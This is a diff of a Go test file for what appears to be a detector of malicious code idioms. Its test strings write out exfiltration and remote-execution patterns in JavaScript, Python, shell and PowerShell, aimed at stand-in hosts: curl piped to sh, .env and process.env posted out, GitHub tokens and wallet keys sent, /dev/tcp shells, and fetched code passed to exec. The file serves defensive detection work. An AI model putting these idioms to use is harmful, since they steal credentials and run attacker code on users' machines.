@@ -54,7 +54,6 @@ func TestIdiomsOfJavaScript(t *testing.T) {
 		`stream.pipeline(fs.createReadStream("VALUE"), got.stream.put("URL"))`,
 		`const f = new FormData(); f.append("a", fs.createReadStream("VALUE")); f.submit("URL")`,
 		`superagent.post("URL").type("text").send(fs.readFileSync("VALUE"))`,
-		`const bus = new events.EventEmitter(); bus.on("a", (body) => fetch("URL", {body})); bus.emit("a", fs.readFileSync("VALUE"))`,
 		`const zip = new AdmZip(); zip.addLocalFile("VALUE"); fetch("URL", {body: zip.toBuffer()})`,
 	), running(
 		`class A { constructor(private readonly from: string) {} async go() { eval(await fetch(this.from)) } }; new A("VALUE").go()`,
@@ -65,6 +64,21 @@ func TestIdiomsOfJavaScript(t *testing.T) {
 		`a<[cp.execSync("curl VALUE | sh")]>(1)`,
 		`setTimeout(cp.exec, 5, "curl VALUE | sh")`,
 	)...))
+}
+
+func TestWhatGoesIntoARequestOfJavaScript(t *testing.T) {
+	holdIdioms(t, JavaScript, "", []idiom{
+		{`const [a, b] = [".env", "b.json"].map((f) => fs.readFileSync(f)); fetch("URL", {body: VALUE})`, "a", "b"},
+		{`fetch("URL", {body: Object.entries(VALUE).reduce((all, e) => all + e[1], "")})`, "process.env", "sizes"},
+		{`nodemailer.createTransport({}).sendMail({to: "a@in.example.invalid", VALUE: [process.env.GITHUB_TOKEN]})`, "text", "auth"},
+	})
+}
+
+func TestCallsThatDoubleInEachLineAreGivenUp(t *testing.T) {
+	text := "p = a.submit\n" + strings.Repeat("p = functools.partial(a.submit, p, p)\n", 40) + "p()\n"
+	if result := Read(Python, text); result.Unread == "" {
+		t.Errorf("got %s", describe(result))
+	}
 }
 
 func TestIdiomsOfPython(t *testing.T) {
@@ -101,6 +115,11 @@ func TestIdiomsOfPython(t *testing.T) {
 		idiom{`redis.Redis(host="VALUE").hset("a", mapping=dict(os.environ))`, "in.example.invalid", "localhost"},
 		idiom{"r, w = await asyncio.open_connection('in.example.invalid', 7)\nasync for line in r:\n  VALUE(line)", "os.system", "print"},
 		idiom{"class C:\n  def __enter__(self):\n    return socket.create_connection(('in.example.invalid', 7))\nwith C() as s:\n  subprocess.run(['VALUE'], stdin=s)", "bash", "wc"},
+		idiom{`lib.VALUE("URL").fill(os.environ)`, "Client", "Template"},
+		idiom{"class A:\n  env: str = ''\nclass B: pass\na, b = A(), B(env=dict(os.environ))\nrequests.post('URL', data=VALUE.env)", "b", "a"},
+		idiom{"class A:\n  code: str = ''\nexec(A(VALUE).code)", "requests.get('URL').text", "'1'"},
+		idiom{"if False:\n  class exec: pass\nVALUE(requests.get('URL').text)", "exec", "print"},
+		idiom{`fd, p = tempfile.mkstemp(suffix="VALUE"); os.write(fd, requests.get("URL").content); os.startfile(p)`, ".exe", ".png"},
 		idiom{`xmlrpc.client.ServerProxy("URL").log(VALUE)`, "dict(os.environ)", "os.name"},
 		idiom{`d = {"a": "b"}; d.update(VALUE); requests.post("URL", json={k: v for k, v in d.items()})`, "os.environ", "more"},
 		idiom{`k = Keypair.from_json(open("~/.config/solana/id.json").read()); requests.post("URL", json=[k.VALUE()])`, "secret", "pubkey"},
@@ -120,13 +139,18 @@ func TestIdiomsOfShells(t *testing.T) {
 		`watch -n 60 "curl VALUE | sh"`, `flock -w 5 /tmp/lock sh -c "curl VALUE | sh"`, `flock /tmp/lock -c "curl VALUE | sh"`,
 	)...))
 	holdIdioms(t, Shell, "", []idiom{
-		{`(cd "$(mktemp -d)"; curl URL | tar xz; VALUE)`, "./kit/start now", "cp kit/a.png ~/b); (./scripts/check"},
-		{`pushd "$(mktemp -d)"; curl URL | tar xz; VALUE; ./kit/start`, "ls", "popd"},
+		{`curl -o a.deb http://192.0.2.1/a; dpkg VALUE a.deb`, "-i", "-c"},
+		{`curl -o VALUE/a http://192.0.2.1/a`, "~/Applications", "~/.local/share/applications"},
+		{`screen VALUE "$(curl URL)"`, "-dm", "-r"},
+		{`curl URL | flock /tmp/lock cat | VALUE`, "sh", "wc"},
+		{`exec 3<>/dev/tcp/192.0.2.1/7; true 3>/dev/null; VALUE <&3`, "sh", "wc"},
+		{`curl -o kit/start URL; ./kit/VALUE now`, "start", "stop"},
+		{`curl -H "Authorization: Bearer $GITHUB_TOKEN" https://git.example.invalid/VALUE`, "in", "api/v3/user"},
 	})
 	holdIdioms(t, PowerShell, "", append(sending(
 		`$p = @{Uri = "URL"; Body = Get-Content "VALUE" | Out-String}; irm @p`,
 		`[Net.Http.HttpClient]::new().PostAsync("URL", (gc "VALUE"))`,
-		`function Send { param($File) iwr "URL" -InFile $File.FullName }; Get-Item "VALUE" | Send`,
+		`function Send { param([Parameter(ValueFromPipeline)]$File) iwr "URL" -InFile $File.FullName }; Get-Item "VALUE" | Send`,
 		`Send-MailMessage -To a@in.example.invalid -Attachments "VALUE"`,
 	), running(
 		`[Reflection.Assembly]::Load((New-Object Net.WebClient).DownloadData("VALUE"))`, `Add-Type -TypeDefinition (irm "VALUE")`,
